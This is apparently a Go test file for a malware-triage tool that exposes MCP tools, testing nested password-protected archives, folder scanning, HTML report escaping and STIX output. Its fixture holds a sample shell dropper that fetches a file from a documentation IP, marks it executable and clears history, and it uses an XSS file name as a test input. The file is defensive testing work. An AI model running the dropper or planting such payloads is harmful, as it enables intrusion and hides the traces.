package main

import (
	"bytes"
	"fmt"
	"os"
	"os/exec"
	"path/filepath"
	"regexp"
	"slices"
	"strings"
	"testing"

	"github.com/google/uuid"
	"golang.org/x/net/html"

	"glovebox/internal/call"
	"glovebox/internal/testenv"
	"glovebox/internal/tools"
)

const triageDropper = "#!/bin/sh\ncd /tmp; wget -q 'http://198.51.100.7/x?a=1&b=2'; chmod +x x; history -c\n"

type triageReply struct {
	call.Meta
	tools.TriageResult
}

func (s *site) zip(args ...string) {
	s.tb.Helper()
	cmd := exec.Command(testenv.Program(s.tb, "zip", "zip"), append([]string{"-q", "-m"}, args...)...)
	cmd.Dir = s.workspace
	if out, err := cmd.CombinedOutput(); err != nil {
		s.tb.Fatalf("%v\n%s", err, out)
	}
}

func TestOtherToolsOpenTheRefsOfChildren(t *testing.T) {
	testenv.Program(t, "strings", "binutils")
	for _, password := range []string{"infected", "only-we-know"} {
		s := newSite(t)
		s.write("x.sh", []byte(triageDropper))
		s.write("keys/.env", []byte("TOKEN=1\n"))
		s.zip("inner.zip", "x.sh", "keys/.env")
		s.zip("-P", password, "outer.zip", "inner.zip")
		var outer, inner triageReply
		s.serve().call("mcp_triage_binary", fmt.Sprintf(`{"file_path": "outer.zip", "password": %q}`, password), &outer)
		if len(outer.Children) != 3 || outer.Children[1].Parent != outer.Children[0].Ref || outer.Status != call.Complete {
			t.Fatalf("%+v", outer.Tree)
		}

		later, ref := s.serve(), outer.Children[1].Ref
		var diagnostic tools.Diagnostic
		later.call("mcp_triage_binary", fmt.Sprintf(`{"file_path": %q}`, ref), &inner)
		later.call("mcp_run_diagnostic_tool", fmt.Sprintf(`{"tool_name": "strings", "target_file": %q}`, ref), &diagnostic)
		if inner.Ref != ref || inner.Path != "x.sh" || !strings.Contains(diagnostic.Stdout, "history -c") {
			t.Errorf("%+v\n%+v", inner.Tree, diagnostic)
		}
		if text, isError := later.try("mcp_triage_binary", fmt.Sprintf(`{"file_path": %q}`, outer.Children[2].Ref)); !isError || !strings.Contains(text, "credentials") {
			t.Errorf("a member that holds credentials gave %s", text)
		}
	}
}

func TestAnAgentTriagesAFolder(t *testing.T) {
	s := newSite(t)
	s.env = append(s.env, "GLOVEBOX_STATE_DIR="+filepath.Join(s.workspace, "state"))
	s.write("a.txt", []byte("hello"))
	s.write("deep/er/\xff.sh", []byte(triageDropper))
	if err := os.Symlink("/etc", filepath.Join(s.workspace, "out")); err != nil {
		t.Fatal(err)
	}
	var folder, file triageReply
	client := s.serve()
	client.call("mcp_triage_binary", `{"file_path": "."}`, &folder)
	if len(folder.Files) != 2 || folder.Files[0].Format != "script" || folder.Status != call.Incomplete || len(folder.Skipped) != 2 || folder.Skipped[1].Path != "state" {
		t.Fatalf("%+v", folder.TriageBatch)
	}
	if client.call("mcp_triage_binary", fmt.Sprintf(`{"file_path": %q}`, folder.Files[0].Ref), &file); len(file.IOCs) != 2 {
		t.Errorf("%+v", file.Tree)
	}
}

func TestTheHTMLReportKeepsSampleTextAsText(t *testing.T) {
	const name = `<img src=x onerror=alert(1)>"'` + "\u202e.sh"
	s := newSite(t)
	s.write(name, []byte(triageDropper))
	s.zip("a.zip", name)
	page := s.run("triage", "a.zip", "--format", "html")
	doc, err := html.Parse(bytes.NewReader(page))
	if err != nil {
		t.Fatal(err)
	}
	var text strings.Builder
	for n := range doc.Descendants() {
		if n.Type == html.TextNode {
			text.WriteString(n.Data)
		} else if slices.Contains([]string{"script", "img", "link", "iframe", "object"}, n.Data) {
			t.Errorf("the page has a <%s>", n.Data)
		}
		for _, a := range n.Attr {
			if a.Key == "src" || strings.HasPrefix(a.Key, "on") || a.Key == "href" && !strings.HasPrefix(a.Val, "#") {
				t.Errorf("the page has %s=%s", a.Key, a.Val)
			}
		}
	}
	if !strings.Contains(text.String(), `<img src=x onerror=alert(1)>"'\u202e.sh`) || !bytes.Contains(page, []byte("<polyline")) || bytes.Contains(page, []byte("http://")) {
		t.Errorf("%s", page)
	}
}

func TestTheSTIXBundleHoldsTogether(t *testing.T) {
	s := newSite(t)
	s.write("x.sh", []byte(triageDropper))
	s.zip("a.zip", "x.sh")
	doc := s.run("triage", "a.zip", "--format", "stix")
	var bundle struct {
		Objects []struct {
			Type, ID, Created, Pattern, Value string
			Version                           string `json:"spec_version"`
		}
	}
	decode(t, doc, &bundle)
	ids, patterns := map[string]string{}, ""
	for _, o := range bundle.Objects {
		id, err := uuid.Parse(strings.TrimPrefix(o.ID, o.Type+"--"))
		if _, repeated := ids[o.ID]; err != nil || repeated || o.Version != "2.1" || (id.Version() == 5) != (o.Created == "") {
			t.Errorf("%+v: %v", o, err)
		}
		ids[o.ID], patterns = o.Value, patterns+o.Pattern
	}
	for _, m := range regexp.MustCompile(`"([a-z0-9-]+--[0-9a-f-]{36})"`).FindAllSubmatch(doc, -1)[1:] {
		if _, ok := ids[string(m[1])]; !ok {
			t.Errorf("%s is referred to, but missing", m[1])
		}
	}
	// The id is from Python's uuid.uuid5.
	if ids["ipv4-addr--12592121-be4c-5a93-a813-5a5af16e50db"] != "198.51.100.7" || !strings.Contains(patterns, "[url:value = 'http://198.51.100.7/x?a=1&b=2']") {
		t.Errorf("%s", doc)
	}
}
